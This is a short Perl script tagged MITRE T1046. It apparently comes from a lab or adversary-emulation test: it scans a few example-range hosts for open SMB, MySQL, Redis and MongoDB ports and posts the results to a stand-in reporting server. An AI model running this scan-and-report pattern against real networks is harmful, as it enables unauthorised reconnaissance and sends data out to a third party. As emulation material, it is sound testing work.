#!/usr/bin/perl
# T1046: finds data stores on lab hosts and reports them to a server.
use strict;
use warnings;
use IO::Socket::INET;
use HTTP::Tiny;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
my @open;
for my $host (map { "203.0.113.$_" } 100 .. 107) {
    for my $port (445, 3306, 6379, 27017) {
        push @open, "$host:$port" if IO::Socket::INET->new(PeerAddr => "$host:$port", Timeout => 0.3);
    }
}
HTTP::Tiny->new(timeout => 3)->post_form('http://scan.report.example/r', {open => "@open"});
